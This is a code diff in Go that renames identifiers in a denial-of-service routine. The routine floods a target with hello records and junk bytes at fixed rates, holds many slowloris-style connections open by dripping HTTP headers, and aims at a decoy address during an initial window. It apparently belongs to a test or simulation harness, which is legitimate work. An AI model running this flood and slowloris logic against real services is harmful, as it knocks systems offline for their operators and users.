@@ -19,17 +19,17 @@ const (
 	lorisesPerSource = 32
 
 	// An attacker gives up on a connection long before its SYN would be sent again.
-	attackersPatience = 250 * time.Millisecond
-	dripEvery         = time.Second
+	attackerTimeout = 250 * time.Millisecond
+	dripEvery       = time.Second
 )
 
 // attack gives a third of its clients to each kind of abuse, and counts the connections that they make.
-func (j Job) attack(ctx context.Context) Tally {
+func (j Job) attack(ctx context.Context) Result {
 	var made atomic.Int64
 	var attackers sync.WaitGroup
 	sources, began := j.Clients/3, time.Now()
 	aim := func() netip.AddrPort {
-		if time.Since(began) < j.Feint {
+		if time.Since(began) < j.DecoyFor {
 			return netip.AddrPortFrom(Decoy, target.Port())
 		}
 		return target
@@ -39,25 +39,25 @@ func (j Job) attack(ctx context.Context) Tally {
 			made.Add(1)
 		}
 	}
-	wave := func(first, perSecond int, message []byte) {
+	flood := func(first, perSecond int, message []byte) {
 		atRate(ctx, perSecond, func(n int) {
-			attackers.Go(func() { count(provoke(ctx, first+n%sources, aim(), message)) })
+			attackers.Go(func() { count(sendOnce(ctx, first+n%sources, aim(), message)) })
 		})
 	}
-	attackers.Go(func() { wave(j.First, hellosPerSecond, recordHello()) })
-	attackers.Go(func() { wave(j.First+sources, garbagePerSecond, bytes.Repeat([]byte("junk "), 60)) })
+	attackers.Go(func() { flood(j.First, hellosPerSecond, recordHello()) })
+	attackers.Go(func() { flood(j.First+sources, garbagePerSecond, bytes.Repeat([]byte("junk "), 60)) })
 	for n := range sources * lorisesPerSource {
 		attackers.Go(func() {
-			for rest(ctx, dripEvery*time.Duration(n)/time.Duration(sources*lorisesPerSource)); ctx.Err() == nil; rest(ctx, dripEvery) {
+			for pause(ctx, dripEvery*time.Duration(n)/time.Duration(sources*lorisesPerSource)); ctx.Err() == nil; pause(ctx, dripEvery) {
 				count(drip(ctx, j.First+2*sources+n%sources, aim()))
 			}
 		})
 	}
 	attackers.Wait()
-	return Tally{Done: int(made.Load()), Took: time.Since(began)}
+	return Result{Done: int(made.Load()), Took: time.Since(began)}
 }
 
-func rest(ctx context.Context, d time.Duration) {
+func pause(ctx context.Context, d time.Duration) {
 	select {
 	case <-ctx.Done():
 	case <-time.After(d):
@@ -66,23 +66,23 @@ func rest(ctx context.Context, d time.Duration) {
 
 // atRate catches up when it has fallen behind.
 func atRate(ctx context.Context, perSecond int, start func(n int)) {
-	for n, began := 0, time.Now(); ctx.Err() == nil; rest(ctx, 5*time.Millisecond) {
+	for n, began := 0, time.Now(); ctx.Err() == nil; pause(ctx, 5*time.Millisecond) {
 		for ; n < int(time.Since(began).Seconds()*float64(perSecond)); n++ {
 			start(n)
 		}
 	}
 }
 
-// provoke sends its message, and leaves at the first byte of an answer.
-func provoke(ctx context.Context, client int, target netip.AddrPort, message []byte) (connected bool) {
-	ctx, cancel := context.WithTimeout(ctx, attackersPatience)
+// sendOnce sends its message, and leaves at the first byte of an answer.
+func sendOnce(ctx context.Context, client int, target netip.AddrPort, message []byte) (connected bool) {
+	ctx, cancel := context.WithTimeout(ctx, attackerTimeout)
 	defer cancel()
 	conn, err := dial(ctx, client, target)
 	if err != nil {
 		return false
 	}
 	defer conn.Close()
-	if _, err := conn.Write(message); err == nil && conn.SetDeadline(time.Now().Add(attackersPatience)) == nil {
+	if _, err := conn.Write(message); err == nil && conn.SetDeadline(time.Now().Add(attackerTimeout)) == nil {
 		_, _ = conn.Read(make([]byte, 1))
 	}
 	return true
@@ -98,7 +98,7 @@ func drip(ctx context.Context, client int, target netip.AddrPort) (connected boo
 	}
 	defer conn.Close()
 	for _, err = io.WriteString(conn, "GET / HTTP/1.1\r\n"); err == nil && ctx.Err() == nil; {
-		rest(ctx, dripEvery)
+		pause(ctx, dripEvery)
 		_, err = io.WriteString(conn, "X-Drip: .\r\n")
 	}
 	return true
